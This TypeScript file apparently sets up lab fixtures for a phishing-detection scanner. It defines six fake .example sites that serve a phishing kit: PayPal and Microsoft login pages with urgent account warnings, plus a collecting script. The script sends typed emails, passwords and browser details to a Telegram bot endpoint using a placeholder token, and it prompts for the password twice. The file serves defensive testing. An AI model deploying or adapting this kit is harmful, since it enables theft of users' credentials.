// One model-written kit on six hosts. Its collecting script and its chat bot are the same on all of them.
import escapeHtml from 'escape-html';
import { LAB_ADDRESS, SECOND_HOST } from '../addresses';
import { answer, page, redirect, type Site } from '../site';

/** Made up, and never called: the scanner submits no form. */
export const CAMPAIGN_BOT = { id: '7104558213', secret: 'AAF0made0up0for0the0lab0Zq8x3VnT1kW' };

const SKINS = {
  paypal: {
    title: 'Log in to your PayPal account',
    brand: 'PayPal',
    tint: '#003087',
    warning: 'Your account has been limited. Log in within 24 hours to restore access.',
  },
  microsoft: {
    title: 'Sign in to your Microsoft account',
    brand: 'Microsoft',
    tint: '#0067b8',
    warning: 'Your session has expired. Sign in within 24 hours to keep your mailbox.',
  },
};

const REGISTRARS = {
  quickname: { registrar: 'Quickname Registrar LLC', abuseEmail: 'abuse@registrar.example' },
  pennydomains: { registrar: 'Penny Domains Inc.', abuseEmail: 'abuse@pennydomains.example' },
};

/** What differs from one installation of the kit to the next. */
export interface KitCopy {
  skin: keyof typeof SKINS;
  /** Where the kit was unpacked, with a slash at each end. */
  folder: string;
  /** Starts every class name. */
  prefix: string;
  comment: string;
  victim: string;
}

function collectingScript({ comment }: KitCopy): string {
  return `/* ${comment} */
var relay = { bot: '${CAMPAIGN_BOT.id}:${CAMPAIGN_BOT.secret}', room: '-1002093417755', tries: 0 };
function describeVisitor() {
  return [navigator.userAgent, navigator.language, screen.width + 'x' + screen.height, new Date().toString()].join(' | ');
}
function packResult(form) {
  var lines = ['== NEW RESULT ==', 'Site: ' + location.hostname, 'Try: ' + relay.tries];
  lines.push('Login: ' + form.elements.email.value);
  lines.push('Password: ' + form.elements.password.value);
  lines.push('Visitor: ' + describeVisitor());
  return lines.join('\\n');
}
function askAgain(form) {
  form.elements.password.value = '';
  form.querySelector('[role=alert]').textContent = 'That password is incorrect. Please try again.';
}
document.forms[0].addEventListener('submit', function (event) {
  event.preventDefault();
  var form = event.target;
  relay.tries += 1;
  fetch('https://api.telegram.org/bot' + relay.bot + '/sendMessage', {
    method: 'POST',
    headers: { 'Content-Type': 'application/json' },
    body: JSON.stringify({ chat_id: relay.room, text: packResult(form) })
  }).finally(function () {
    if (relay.tries < 2) askAgain(form);
    else location.replace('done.html');
  });
});
`;
}

function loginPage({ skin, prefix, comment, victim }: KitCopy): string {
  const { title, brand, tint, warning } = SKINS[skin];
  return page(
    title,
    `<!-- ${comment} --><div class="${prefix}-card"><h1 class="${prefix}-logo">${brand}</h1>
    <p class="${prefix}-note">Hello ${escapeHtml(victim)}. ${warning}</p>
    <form class="${prefix}-form" method="post" action="next.php">
      <div class="${prefix}-row"><label>Email or mobile number</label><input name="email" type="email"></div>
      <div class="${prefix}-row"><label>Password</label><input name="password" type="password"></div>
      <p class="${prefix}-error" role="alert"></p><button class="${prefix}-go">Log In</button>
    </form></div><script src="assets/${prefix}.js"></script>`,
    { tint },
  );
}

/** The routes of a site that runs the kit. Its root leads to the login page. */
export function kitRoutes(host: string, copy: KitCopy): Site['routes'] {
  const { folder, prefix } = copy;
  return {
    '/': redirect(`https://${host}${folder}`),
    [folder]: loginPage(copy),
    [`${folder}assets/${prefix}.js`]: answer(
      200,
      { 'content-type': 'text/javascript' },
      collectingScript(copy),
    ),
  };
}

type Installation = KitCopy & {
  ageDays: number;
  seller: keyof typeof REGISTRARS;
  isOnSecondHost?: boolean;
};

const INSTALLATIONS: Record<string, Installation> = {
  'paypal-resolution-centre.example': {
    skin: 'paypal',
    folder: '/signin/',
    prefix: 'pp',
    comment: 'build 4.1',
    victim: 'Alex',
    ageDays: 2,
    seller: 'quickname',
  },
  'secure-paypal-review.example': {
    skin: 'paypal',
    folder: '/account/limited/',
    prefix: 'x7f',
    comment: 'do not edit below',
    victim: 'Sam',
    ageDays: 3,
    seller: 'pennydomains',
    isOnSecondHost: true,
  },
  'maple-garden-tools.example': {
    skin: 'paypal',
    folder: '/wp-content/k2/',
    prefix: 'ui',
    comment: 'theme helper',
    victim: 'Robin',
    ageDays: 9,
    seller: 'quickname',
    isOnSecondHost: true,
  },
  'microsoft-mailbox-renew.example': {
    skin: 'microsoft',
    folder: '/owa/auth/',
    prefix: 'ms',
    comment: 'build 4.2',
    victim: 'Kim',
    ageDays: 1,
    seller: 'pennydomains',
  },
  'bluefinch-studio.example': {
    skin: 'microsoft',
    folder: '/docs/shared/',
    prefix: 'q3z',
    comment: 'viewer',
    victim: 'Charlie',
    ageDays: 14,
    seller: 'quickname',
  },
  'north-quay-events.example': {
    skin: 'microsoft',
    folder: '/rsvp/8841/',
    prefix: 'app',
    comment: 'minified by hand',
    victim: 'Jo',
    ageDays: 6,
    seller: 'pennydomains',
    isOnSecondHost: true,
  },
};

export const CAMPAIGN_SITES: Record<string, Site> = Object.fromEntries(
  Object.entries(INSTALLATIONS).map(([host, copy]) => [
    host,
    {
      routes: kitRoutes(host, copy),
      registration: { ageDays: copy.ageDays, ...REGISTRARS[copy.seller] },
      address: () => (copy.isOnSecondHost && SECOND_HOST?.address) || LAB_ADDRESS,
    },
  ]),
);

/** The six login pages, without the lab's port. */
export const CAMPAIGN_URLS = Object.entries(INSTALLATIONS).map(
  ([host, { folder }]) => `https://${host}${folder}`,
);
